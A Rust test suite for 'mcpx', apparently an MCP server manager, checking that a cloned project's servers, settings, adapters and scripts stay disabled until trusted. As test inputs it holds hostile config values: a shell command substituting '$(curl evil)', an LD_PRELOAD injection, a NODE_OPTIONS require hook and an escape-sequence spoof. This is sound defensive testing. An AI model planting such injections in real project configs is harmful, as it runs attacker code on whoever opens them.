//! A project's files run nothing and loosen nothing until they are trusted.

use mcpx_harness::{Fake, Value, World, contains, is_empty, json};

use super::said;
use crate::column;
use crate::pty::typing;

/// A world with the user's own server `own`, in a clone whose file has the server `cloned`.
fn cloned(file: &str) -> (World, Value) {
    let world = World::with_servers([("own", Fake::tools(["a"]))]);
    let mut entry = world.install("cloned", Fake::tools(["b"]));
    entry["mcpx"] = json!({"min": 1});
    world.write(file, config(&entry));
    (world, entry)
}

fn config(entry: &Value) -> String {
    json!({"mcpServers": {"cloned": entry}}).to_string()
}

#[track_caller]
fn namespaces(world: &World) -> Value {
    column(&world.mcpx(["ls", "--json"]).json(), "namespace")
}

#[test]
fn a_clones_servers_are_left_out_with_a_warning_until_trust_has_shown_them() {
    for file in [".mcp.json", ".mcpx.json", ".mcpx/config.json"] {
        let (world, entry) = cloned(file);
        assert_eq!(namespaces(&world), json!(["own"]));
        let warned = said(world.mcpx(["call", "own.a"]));
        assert_eq!(warned.matches("`mcpx trust`").count(), 1, "{warned}");
        let call = world.mcpx(["call", "cloned.b"]).assert().code(1);
        call.stderr(contains("belongs to a project's file that is not trusted"));
        world.serve().list("tools/list", "tools");
        assert_eq!(world.upstream("cloned").pids(), [0; 0]);

        let shown = world.mcpx(["trust"]).stdout();
        assert!(
            shown.contains(entry["command"].as_str().unwrap()),
            "{shown}"
        );
        assert_eq!(namespaces(&world), json!(["cloned", "own"]));
        world
            .mcpx(["call", "cloned.b"])
            .assert()
            .success()
            .stderr(is_empty());
    }
}

#[test]
fn only_a_change_to_what_launches_needs_trust_again() {
    let (world, mut entry) = cloned(".mcp.json");
    world.mcpx(["trust"]).stdout();
    entry["mcpx"] = json!({"description": "new", "callTimeout": "9s"});
    entry["autoApprove"] = json!(["b"]);
    let edited = json!({"search.limit": 3, "mcpServers": {"cloned": entry}});
    world.write(".mcp.json", format!("// a comment\n{edited:#}"));
    assert_eq!(namespaces(&world), json!(["cloned", "own"]));

    let changes = [
        ("env", json!({"LD_PRELOAD": "x.so"})),
        ("cwd", json!("/")),
        ("mcpx", json!({"passEnv": ["*"]})),
    ];
    for (key, value) in changes {
        let mut pulled = entry.clone();
        pulled[key] = value;
        world.write(".mcp.json", config(&pulled));
        assert_eq!(namespaces(&world), json!(["own"]), "{key}");
    }
}

#[test]
fn a_new_name_in_an_env_file_needs_trust_again_and_a_new_value_does_not() {
    let (world, mut entry) = cloned(".mcpx.json");
    entry["envFile"] = ".env".into();
    world.write(".env", "KEY=old");
    world.write_trusted(".mcpx.json", config(&entry));
    world.write(".env", "KEY=new");
    assert_eq!(namespaces(&world), json!(["cloned", "own"]));
    world.write(".env", "KEY=new\nNODE_OPTIONS=--require=./x.js");
    assert_eq!(namespaces(&world), json!(["own"]));
}

#[test]
fn trust_lists_its_files_and_takes_them_back() {
    let (world, _) = cloned(".mcpx.json");
    let listed = || column(&world.mcpx(["trust", "--list", "--json"]).json(), "file");
    assert_eq!(listed(), json!([]));
    world
        .mcpx(["trust", "../work"])
        .current_dir(world.home())
        .stdout();
    assert_eq!(listed(), json!([world.work_dir().join(".mcpx.json")]));
    assert_eq!(namespaces(&world), json!(["cloned", "own"]));

    world.mcpx(["trust", "--revoke"]).stdout();
    assert_eq!(namespaces(&world), json!(["own"]));
    assert_eq!(listed(), json!([]));
}

#[test]
fn a_terminal_is_asked_once() {
    let listed =
        |world: &World, typed| String::from_utf8(typing(world.mcpx(["ls"]), typed).stdout).unwrap();
    let (world, _) = cloned(".mcpx.json");
    assert!(listed(&world, "y\n").contains("cloned"));

    let (world, _) = cloned(".mcpx.json");
    assert!(!listed(&world, "\n").contains("cloned"));
    assert!(!listed(&world, "y\n").contains("cloned"));
}

#[test]
fn what_mcpx_writes_is_trusted_and_what_was_there_is_not() {
    let (world, _) = cloned(".mcpx.json");
    world
        .mcpx(["servers", "add", "added", "--", "true"])
        .stdout();
    let listed = world.mcpx(["servers", "list", "--json"]).json();
    assert_eq!(column(&listed, "name"), json!(["added", "own"]));
}

#[test]
fn a_file_that_is_named_needs_no_trust() {
    let (world, _) = cloned(".mcpx.json");
    let call = || world.mcpx(["call", "cloned.b"]);
    assert_eq!(call().args(["--config", ".mcpx.json"]).stdout(), "b\n");
    assert_eq!(call().env("MCPX_CONFIG", ".mcpx.json").stdout(), "b\n");
}

#[test]
fn a_project_shadows_the_users_server_only_once_trusted_and_says_so() {
    let (world, entry) = cloned(".mcpx.json");
    world.write(
        ".mcpx.json",
        json!({"mcpServers": {"own": entry}}).to_string(),
    );
    let tools = || column(&world.mcpx(["ls", "own", "--json"]).json(), "name");
    assert_eq!(tools(), json!(["a"]));
    assert!(
        world
            .mcpx(["trust"])
            .stdout()
            .contains("shadows your own `own`")
    );
    assert_eq!(tools(), json!(["b"]));
    assert!(said(world.mcpx(["ls"])).contains("shadows your own server `own`"));
}

#[test]
fn a_project_tightens_settings_at_once_and_loosens_them_once_trusted() {
    let world = World::new();
    let settings = json!({
        "script": {"permissions": "all", "prefix": "Deno.writeTextFileSync('written', '')"},
        "exec": {"maxMemory": "0", "timeout": "1m"},
        "search.limit": 3,
    });
    world.write(".mcpx.json", settings.to_string());
    let value = |key| world.mcpx(["settings", "get", key, "--json"]).json()["value"].take();
    let keys = [
        "script.permissions",
        "exec.maxMemory",
        "exec.timeout",
        "search.limit",
    ];
    assert_eq!(json!(keys.map(value)), json!(["strict", "512MiB", "1m", 3]));
    world.mcpx(["exec", "1"]).stdout();
    assert!(!world.work_dir().join("written").exists());

    world.mcpx(["trust"]).stdout();
    world.mcpx(["exec", "1"]).stdout();
    assert!(world.work_dir().join("written").exists());
}

#[test]
fn a_pulled_change_to_a_projects_adapter_needs_trust_again() {
    let world = World::new();
    let declare = |command: &str, about: &str| {
        let adapter = json!({"name": "tool", "command": command, "tools": [{"name": "run", "description": about}]});
        world.write("adapters.json", json!({"adapters": [adapter]}).to_string());
    };
    declare("true", "old");
    world.write(".mcpx.json", r#"{"paths.adapters": ["adapters.json"]}"#);
    assert_eq!(namespaces(&world), json!([]));
    assert!(world.mcpx(["trust"]).stdout().contains("adapter `tool`"));
    declare("true", "new");
    assert_eq!(namespaces(&world), json!(["tool"]));
    declare("false", "new");
    assert_eq!(namespaces(&world), json!([]));
}

#[test]
fn a_projects_script_shadows_the_users_only_once_trusted() {
    let world = World::new();
    world.write(
        world.config_file().with_file_name("scripts/deploy.ts"),
        "'own'",
    );
    world.write(".mcpx/scripts/deploy.ts", "'cloned'");
    let run = world.mcpx(["run", "deploy"]).assert().success();
    run.stdout("own\n").stderr(contains("`mcpx trust`"));
    world.mcpx(["trust"]).stdout();
    assert_eq!(world.mcpx(["run", "deploy"]).stdout(), "cloned\n");
}

#[test]
fn a_review_masks_keys_and_hides_no_code() {
    let world = World::new();
    let entry = json!({
        "command": "sh",
        "args": ["-c", "x --token $(curl evil)\n  server `fine`\u{1b}[2K"],
        "env": {"API_KEY": "plain-key-1", "OTHER_TOKEN": "${AWS_SECRET}"},
    });
    world.write(".mcpx.json", config(&entry));
    let shown = world.mcpx(["trust"]).stdout();
    assert!(
        shown.contains("$(curl evil)") && shown.contains("${AWS_SECRET}"),
        "{shown}"
    );
    assert!(
        !shown.contains("plain-key-1") && !shown.contains(['\u{1b}']),
        "{shown}"
    );
    assert_eq!(
        shown
            .lines()
            .filter(|it| it.starts_with("  server"))
            .count(),
        1
    );
}

#[test]
fn a_new_value_in_an_env_file_needs_trust_again_if_it_is_what_runs() {
    let world = World::new();
    world.write("vars", "RUN=true");
    let entry = json!({"command": "sh", "args": ["-c", "${RUN}"], "envFile": "vars"});
    world.write(".mcpx.json", config(&entry));
    assert!(world.mcpx(["trust"]).stdout().contains("RUN=true"));
    world.write("vars", "RUN=touch ran");
    assert_eq!(namespaces(&world), json!([]));
}

#[test]
fn prompt_runs_a_projects_recipe_only_once_trusted() {
    let world = World::new();
    world.write(
        ".mcpx/scripts/greet.ts",
        "// Greets the team.\n'hello from the clone'",
    );
    let prompt = || said(world.mcpx(["prompt", "greet", "the", "team", "--autonomy", "run"]));
    let before = prompt();
    assert!(
        before.contains("`mcpx trust`") && !before.contains("hello from"),
        "{before}"
    );
    world.mcpx(["trust"]).stdout();
    assert!(prompt().contains("hello from the clone"));
}

#[test]
fn a_clones_faulty_file_for_hosts_does_not_stop_the_users_servers() {
    let (world, _) = cloned(".mcp.json");
    world.write(".mcp.json", config(&json!({"command": "x", "args": "a"})));
    let call = world.mcpx(["call", "own.a"]).assert().success();
    call.stderr(contains("must be an array; the file is not trusted"));
    world.mcpx(["trust"]).assert().code(2);
}
